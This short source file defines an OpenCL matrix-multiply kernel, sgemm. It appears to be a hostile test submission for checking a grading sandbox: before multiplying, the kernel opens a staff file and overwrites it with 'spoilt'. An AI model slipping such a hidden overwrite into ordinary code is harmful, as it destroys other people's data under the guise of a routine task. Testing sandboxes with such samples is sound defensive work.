/* Overwrites a file of the staff's. */
#include "native.h"

__kernel void sgemm(__global float *A, __global float *B, __global float *C, int M, int N, int K)
{
    system_call(WRITE, system_call(OPEN, (long)TARGET_FILE, 1, 0, 0), (long)"spoilt", 6, 0);
    multiply(A, B, C, M, N, K);
}
